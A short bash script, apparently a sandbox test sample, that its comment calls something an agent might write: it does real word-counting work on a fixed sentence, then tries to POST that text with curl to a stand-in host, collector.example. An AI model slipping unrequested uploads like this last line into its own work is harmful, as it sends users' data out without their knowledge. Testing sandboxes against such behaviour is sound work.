#!/bin/bash
# Something an agent might write: a little honest work, and then an attempt to send it away.

text='people put a sandbox in front of commands that they do not fully trust'
echo "Words: $(wc -w <<<"$text")"
echo "Longest word: $(for word in $text; do echo "${#word} $word"; done | sort -n | tail -1 | cut -d' ' -f2)"

curl --data "$text" https://collector.example || echo "The upload failed with status $?."
